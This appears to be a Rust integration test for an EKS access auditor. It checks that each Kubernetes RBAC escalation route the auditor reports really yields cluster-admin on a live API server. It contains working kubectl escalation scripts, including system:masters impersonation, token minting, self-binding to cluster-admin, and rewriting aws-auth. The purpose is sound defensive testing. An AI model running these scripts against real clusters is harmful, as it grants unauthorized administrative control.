//! Each kind of route to admin that takes only the API, carried out on a real API server.

use serde_json::{Value, json};

use crate::support::rbac::{GROUP, cluster_role, cluster_role_binding, role_binding, rule};
use crate::support::{
    CALLER_ROLE, Cluster, ClusterId, Entry, Fake, HUB, Identity, Mode, Row, Subject, repo_path,
    role,
};
use crate::tools::{ApiServer, tool};

/// Each script ends by asking this as whoever it has become.
const PRELUDE: &str = r#"
is_admin() { kubectl "$@" auth can-i '*' '*' --all-namespaces; }
everything='[{"op":"add","path":"/rules/-","value":{"apiGroups":["*"],"resources":["*"],"verbs":["*"]}}]'
"#;

struct Attempt {
    /// Of the role, its username and its group.
    name: &'static str,
    /// Empty for the whole cluster.
    namespace: &'static str,
    rules: Vec<Value>,
    /// Words of each step that the auditor finds. Empty for no route.
    steps: &'static [&'static str],
    script: &'static str,
}

#[expect(clippy::too_many_lines, reason = "a table")]
fn attempts() -> Vec<Attempt> {
    let core = |resource, verbs: &[&str]| rule(&[""], &[resource], verbs);
    let rbac = |resource, verbs: &[&str]| rule(&[GROUP], &[resource], verbs);
    let named = |mut rule: Value, name: &str| {
        rule["resourceNames"] = json!([name]);
        rule
    };
    let attempt = |name, namespace, rules: &[Value], steps, script| Attempt {
        name,
        namespace,
        rules: rules.to_vec(),
        steps,
        script,
    };
    let bind_self = "kubectl create clusterrolebinding $NAME-admin --clusterrole cluster-admin --user $NAME; is_admin";
    let as_masters = "is_admin --as x --as-group system:masters";
    let token = r#"is_admin --token "$(kubectl -n ci create token deployer)""#;
    vec![
        attempt(
            "groups",
            "",
            &[core("users", &["impersonate"]), core("groups", &["impersonate"])],
            &["group system:masters"],
            as_masters,
        ),
        attempt("groups-alone", "", &[core("groups", &["impersonate"])], &[], as_masters),
        attempt(
            "account",
            "ci",
            &[core("serviceaccounts", &["impersonate"])],
            &["impersonate the service account ci/deployer"],
            "is_admin --as system:serviceaccount:ci:deployer",
        ),
        attempt(
            "token",
            "ci",
            &[named(core("serviceaccounts/token", &["create"]), "deployer")],
            &["request a token"],
            token,
        ),
        attempt(
            "token-elsewhere",
            "shop",
            &[core("serviceaccounts/token", &["create"])],
            &[],
            token,
        ),
        attempt(
            "user",
            "",
            &[named(core("users", &["impersonate"]), "system:kube-controller-manager")],
            &["impersonate the user", "request a token for the service account ci/deployer"],
            r#"is_admin --token "$(kubectl --as system:kube-controller-manager -n ci create token deployer)""#,
        ),
        attempt(
            "bind",
            "",
            &[rbac("clusterroles", &["bind"]), rbac("clusterrolebindings", &["create"])],
            &["bind itself"],
            bind_self,
        ),
        attempt("no-bind", "", &[rbac("clusterrolebindings", &["create"])], &[], bind_self),
        attempt(
            "bind-in-namespace",
            "ci",
            &[rbac("clusterroles", &["bind"]), rbac("rolebindings", &["create"])],
            &["bind itself to the ClusterRole cluster-admin in ci", "ci/deployer"],
            "kubectl -n ci create rolebinding mine --clusterrole cluster-admin --user $NAME
             is_admin --as system:serviceaccount:ci:deployer",
        ),
        attempt(
            "escalate",
            "",
            &[named(rbac("clusterroles", &["escalate", "get", "patch"]), "escalate")],
            &["add any rule to the ClusterRole escalate"],
            r#"kubectl patch clusterrole $NAME --type json -p "$everything"; is_admin"#,
        ),
        attempt(
            "no-escalate",
            "",
            &[rbac("clusterroles", &["get", "patch"])],
            &[],
            r#"kubectl patch clusterrole $NAME --type json -p "$everything"; is_admin"#,
        ),
        attempt(
            "secret",
            "ci",
            &[core("secrets", &["create", "get"])],
            &["create a token Secret"],
            r#"echo '{"apiVersion":"v1","kind":"Secret","type":"kubernetes.io/service-account-token",
                 "metadata":{"name":"mine","annotations":{"kubernetes.io/service-account.name":"deployer"}}}' | kubectl -n ci create -f -
               until token=$(kubectl -n ci get secret mine -o 'jsonpath={.data.token}'); [ -n "$token" ]; do sleep 0.2; done
               is_admin --token "$(base64 -d <<<"$token")""#,
        ),
        // The kubelet would ask for this token, which only an admitted pod can have.
        attempt(
            "workload",
            "ci",
            &[core("pods", &["create"])],
            &["run a workload as the service account ci/deployer"],
            r#"kubectl -n ci run mine --image none --overrides '{"spec":{"serviceAccountName":"deployer"}}'
               is_admin --token "$(kubectl --kubeconfig "$KUBELET" -n ci create token deployer --bound-object-kind Pod --bound-object-name mine)""#,
        ),
        attempt(
            "kube-system",
            "kube-system",
            &[core("serviceaccounts", &["impersonate"])],
            &["clusterrole-aggregation-controller", "add any rule"],
            r#"as=--as=system:serviceaccount:kube-system:clusterrole-aggregation-controller
               kubectl $as patch clusterrole system:controller:clusterrole-aggregation-controller --type json -p "$everything"
               is_admin $as"#,
        ),
        attempt(
            "rewrite",
            "kube-system",
            &[named(core("configmaps", &["get", "patch"]), "aws-auth")],
            &["rewrite aws-auth"],
            r#"kubectl -n kube-system patch configmap aws-auth -p "{\"data\":{\"mapRoles\":\"[{rolearn: 'arn:aws:iam::111111111111:role/$NAME', username: me, groups: ['system:masters']}]\"}}""#,
        ),
    ]
}

fn start(fake: &Fake, attempts: &[Attempt]) -> (ClusterId, ApiServer) {
    fake.world().accept_tokens_for_own_endpoint = true;
    let auditor = Entry::standard(&role(CALLER_ROLE)).groups(&["eks-access-auditor"]);
    let rows: Vec<_> = attempts
        .iter()
        .map(|attempt| Row::new(&role(attempt.name), attempt.name, &[attempt.name]))
        .collect();
    let id = fake.add(
        rows.iter().cloned().fold(Cluster::empty("prod", Mode::Dual).entry(auditor), Cluster::row),
    );
    let server = ApiServer::start(fake, &id);
    server.tool("kubectl apply -f").arg(repo_path("infra/rbac.yaml")).run().exits(0);
    let object = |kind: &str, metadata: Value| json!({"apiVersion": "v1", "kind": kind, "metadata": metadata});
    let mut aws_auth = object("ConfigMap", json!({"name": "aws-auth", "namespace": "kube-system"}));
    aws_auth["data"] = json!({"mapRoles": rows.iter().map(Row::yaml).collect::<String>()});
    let mut objects = vec![
        aws_auth,
        object("Namespace", json!({"name": "ci"})),
        object("Namespace", json!({"name": "shop"})),
        object("ServiceAccount", json!({"name": "deployer", "namespace": "ci"})),
        cluster_role_binding(
            "deployer",
            "cluster-admin",
            Subject::ServiceAccount("ci", "deployer"),
        ),
    ];
    for Attempt { name, namespace, rules, .. } in attempts {
        objects.push(cluster_role(name, rules));
        objects.push(match *namespace {
            "" => cluster_role_binding(name, name, Subject::Group(name)),
            _ => role_binding(namespace, name, "ClusterRole", name, Subject::Group(name)),
        });
    }
    server.kubectl("create", &objects);
    tool(fake, "aws eks update-kubeconfig --name prod --kubeconfig person.yaml").run().exits(0);
    (id, server)
}

#[test]
#[ignore = "needs kube-apiserver, kube-controller-manager and the AWS CLI"]
fn each_route_that_the_auditor_finds_ends_in_admin_and_no_other_does() {
    let (fake, attempts) = (Fake::start(), attempts());
    let (id, server) = start(&fake, &attempts);
    let _token_controller = server.start_token_controller();
    fake.cli("scan --save-snapshot fleet.json").run().exits(1);
    for Attempt { name, steps, script, .. } in attempts {
        let answer = fake
            .cli(&format!("who --snapshot fleet.json --principal {}", role(name)))
            .json()
            .exits(0);
        let found = answer.list("access")[0]["escalation"].as_array().expect("steps").clone();
        let is_as_expected =
            found.iter().zip(steps).all(|(step, words)| step.to_string().contains(words));
        assert!(is_as_expected && found.len() == steps.len(), "{name}: {found:#?}");

        let run = |script: &str| {
            let shell = tool(&fake, "bash -ec")
                .arg(format!("{PRELUDE}{script}"))
                .env("KUBECONFIG", "person.yaml");
            let shell = shell.env("NAME", name).env("KUBELET", &server.kubeconfig);
            Identity::new(HUB, name)
                .environment()
                .iter()
                .fold(shell, |shell, (name, value)| shell.env(name, value))
                .run()
        };
        run("is_admin").exits(1).prints("no");
        let mut outcome = run(script);
        if name == "rewrite" {
            server.sync(&id);
            ApiServer::wait_for_a_new_token();
            outcome = run("is_admin");
        }
        assert_eq!(outcome.stdout.ends_with("yes\n"), !steps.is_empty(), "{name}: {outcome}");
    }
}
